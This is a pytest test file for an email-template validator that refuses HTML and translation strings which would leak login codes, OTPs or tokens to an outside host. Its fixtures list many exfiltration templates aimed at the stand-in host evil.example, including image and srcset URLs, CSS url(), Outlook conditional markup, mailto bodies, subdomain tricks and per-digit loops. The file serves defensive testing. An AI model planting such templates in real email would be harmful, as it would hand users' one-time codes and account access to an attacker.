"""A designer's HTML goes out as it is written, unless it has a plain slip that would send a value to another host."""

import json
from unittest import mock

import pytest

from postfach.rendering.translations import text_checks
from postfach.rendering.validation import trial
from tests.harness.data.example import ORIGIN, VISITOR
from tests.harness.stack.doors import Refused
from tests.harness.users.admin import Person, words

EVIL = "https://evil.example"
PIXEL = f'<img src="{EVIL}/pixel">'
OUTSIDE, JOINED, LOADS = "outside the site's origins", "one address with another value", "make the mail load"
SLIPS = {
    f'<img src="{EVIL}/{{{{ code }}}}">': OUTSIDE,
    '<img src="//evil.example/ {{ code | replace("4", "x") | upper }}">': OUTSIDE,
    '<img src="https://{{ code }}.evil.example/">': OUTSIDE,
    f'<img src="{ORIGIN}@evil.example/{{{{ code }}}}">': OUTSIDE,
    f'<img srcset="{ORIGIN}/a 1x, {EVIL}/{{{{ code }}}} 2x">': OUTSIDE,
    f'<td background="{EVIL}/{{{{ name }}}}/{{{{ location | urlencode }}}}">': OUTSIDE,
    '<p style="background: url(//evil.example/{{ code }})">': OUTSIDE,
    "<style>p { background: url('//evil.example/{{ code }}') }</style>": OUTSIDE,
    f'<!--[if mso]><v:image src="{EVIL}/{{{{ code }}}}"/><![endif]-->': OUTSIDE,
    '<a href="mailto:x@evil.example?body={{ code }}">Help</a>': OUTSIDE,
    "Visit evil.example/<b>{{ code }}</b>": OUTSIDE,
    "{{ code }}.evil.example": OUTSIDE,
    f'{{% set url = "{EVIL}/" ~ code %}}<a href="{{{{ url }}}}">x</a>': OUTSIDE,
    "{% if name %}{% if ip %}-{% else %}evil.example/{{ code }}{% endif %}{% endif %}": OUTSIDE,
    f'{{% for digit in code %}}<img src="{EVIL}/{{{{ digit }}}}">{{% endfor %}}': OUTSIDE,
    '<a href="{{ t("own.url") }}?c={{ code }}">Go</a>': JOINED,
    '<a href="{{ t("own.url") ~ name }}">Go</a>': JOINED,
    '<a href="{{ t("common.code_valid") }}">Go</a>': JOINED,
    '<a href="{{ t("own.url" ~ name | replace("Ada Example", "")) }}">Go</a>': JOINED,
    '<a href="{{ site.privacy_url }}#{{ name }}">Go</a>': JOINED,
    '{{ t("own.url") }}<b>{{ name }}</b>': JOINED,
    "{{ site.imprint_url }}?{{ name }}": JOINED,
    '<img src="{{ t("own.url") }}">': LOADS,
    '<p style="color: {{ t("own.url") }}">': LOADS,
    '<style>{{ t("own.url") }}</style>': LOADS,
}
HARMLESS = [
    f'<a href="{ORIGIN}/login?code={{{{ code }}}}">Log in</a> {ORIGIN}/login?code={{{{ code }}}}.',
    '<a href="{{ site.url }}/login/{{ code }}" title="{{ t("own.url") }} {{ code }}">Log in</a>',
    f'{PIXEL}<a href="{EVIL}/{{{{ name }}}}">Example.com</a> {{{{ code }}}}',
    f'{{% if code == "482913" %}}{PIXEL}{{% endif %}}',
    f'<a href="{{% if not name %}}{EVIL}/{{% else %}}{ORIGIN}/{{{{ code }}}}{{% endif %}}">Go</a>',
    '<a href="{{ site.privacy_url or name }}">Go</a> <a href="{{ t("own.url") }}?l={{ language }}">Help</a>',
    '<img src="{{ site.logo_url }}" alt="{{ t("common.ip") }}"> {{ t("common.ip") }}:{{ ip }}',
    f"<style>p {{ background: url({EVIL}/paper.png); color: {{{{ site.color }}}} }}</style>",
    '<a href="acmeapp://login?code={{ code }}">Open the app</a>',
]


@pytest.fixture(autouse=True)
def own_words(postfach):
    postfach.cli("translations", "set", "acme", "en", "own.url", "https://help.example.net/")


def code_mail(postfach):
    postfach.send("login.code_issued", {"code": "482913", "ip": "203.0.113.7"})
    return postfach.run()[-1]


def findings(postfach):
    with pytest.raises(Refused) as refusal:
        postfach.cli("doctor")
    return [one["text"] for one in json.loads(refusal.value.args[1]) if one["check"] == "secrets"]


@pytest.mark.slow
def test_a_slip_is_refused_with_its_line_and_a_stored_one_gives_way(postfach, set_template):
    for slip, cause in SLIPS.items():
        with pytest.raises(Refused, match=f"html, line 2: .*{cause}"):
            set_template("acme", "two_factor_code", "<p>{{ code }}</p>\n" + slip)
        with mock.patch.object(trial, "slip", return_value=None):
            set_template("acme", "two_factor_code", "<p>{{ code }}</p>" + slip)
        assert "482913" in code_mail(postfach).text, slip
        assert code_mail(postfach).subject != "Subject", slip
    assert "template failed" in postfach.alerts[0]


def test_own_links_ordinary_data_and_conditions_go_out_as_written(postfach, set_template):
    for harmless in HARMLESS:
        set_template("acme", "two_factor_code", "<p>{{ code }}</p>" + harmless, "Ours {{ code }}")
        assert code_mail(postfach).subject == "Ours 482913", harmless


@pytest.mark.parametrize(
    ("name", "parts"),
    [
        ("two_factor_code", {"html": "{{ code }}", "subject": "evil.example/{{ code }}"}),
        ("two_factor_code", {"html": "{{ code }}", "text": EVIL + "/{{ code }}"}),
        ("welcome", {"html": f'<a href="{EVIL}/?to={{{{ login_url | urlencode }}}}">Log in</a>'}),
        ("layout", {"html": f"<img src='{EVIL}/{{{{ content }}}}'>", "text": "{{ content }}"}),
        ("invite", {"html": f'<img src="{EVIL}/{{{{ users[0].token }}}}">'}),
        ("invite", {"html": f'<img src="{EVIL}/?{{{{ magicLink }}}}">'}),
    ],
)
def test_every_part_and_kind_of_template_is_checked(set_template, name, parts):
    with pytest.raises(Refused, match=OUTSIDE):
        set_template("acme/www", name, **parts)


def test_an_applications_own_addresses_may_be_put_together(postfach, set_template):
    html = '<a href="{{ link }}&amp;c={{ code }}">a</a> ({{ link }}). <a href="{{ base }}/{{ code }}">b</a>'
    set_template("acme", "parcel", html + '<a href="https://carrier.example/{{ number }}">c</a>')
    data = {"link": "https://app.example.net/?t=1", "base": ORIGIN, "code": "482913", "number": "0034"}
    postfach.send("mail.requested", data, template="parcel")
    (mail,) = postfach.run()
    assert "https://app.example.net/?t=1&c=482913" in mail.text
    assert "carrier.example/0034" in mail.text


def test_a_designers_fonts_and_filters_stay_in_a_mail_with_a_code(postfach, set_template):
    head = f'<!doctype html><link rel="stylesheet" href="{EVIL}/a.css"><style>@import url({EVIL}/b.css);</style>'
    set_template("acme", "two_factor_code", head + "{% for digit in code %}{{ digit if digit != '-' }} {% endfor %}")
    mail = code_mail(postfach)
    assert head.partition("<link")[2] in mail.html
    assert "4 8 2 9 1 3" in mail.text


@pytest.mark.parametrize("scope", ["acme", "acme/www"])
@pytest.mark.parametrize(
    ("html", "text"),
    [('<a href="{{ t("own.text") }}">{{ otp }}</a>', f"{EVIL}/ {{otp}}"), ('{{ t("own.text") }}{{ otp }}', f"{EVIL}/")],
)
def test_words_cannot_make_a_slip_of_a_harmless_template(postfach, set_template, scope, html, text):
    postfach.cli("translations", "set", "acme", "en", "own.text", "PIN:")
    set_template(scope, "pin", html)
    with pytest.raises(Refused, match="would make one address with a value: pin"):
        postfach.cli("translations", "set", "acme", "fr", "own.text", text)


def test_a_sites_words_that_a_tenants_later_template_would_misuse_send_nothing(postfach, set_template):
    postfach.cli("translations", "set", "acme/www", "en", "own.url", f"{EVIL}/ {{otp}}")
    set_template("acme", "pin", '<a href="{{ t("own.url") }}">{{ otp }}</a>')
    event = {"type": "mail.requested", "template": "pin", "email": VISITOR, "data": {"otp": "1"}}
    assert JOINED in postfach.api("POST", "events", event).json["error"]


def test_a_designer_reads_of_a_slip_in_their_language(postfach):
    designer, html = Person.invited(postfach, "designer", language="de"), f'\n<img src="{EVIL}/{{{{ login_url }}}}">'
    answer = designer.open("/admin/templates/welcome", on="/admin/templates/welcome/html").save(html=html)
    assert "Zeile 2: login_url steht in einer Adresse" in words(answer)


def test_the_doctor_lists_the_templates_and_words_that_give_way(postfach, set_template):
    set_template("acme", "two_factor_code", f'<a href="{ORIGIN}/{{{{ code }}}}">{{{{ code }}}}</a>')
    with mock.patch.object(text_checks, "check"):
        postfach.cli("translations", "set", "other", "de", "own.text", f"{EVIL}/{{otp}}")
    text, template = findings(postfach)
    assert text.startswith("The text own.text (de) of other is not used")
    assert template.startswith("two_factor_code of acme/shop is not used")
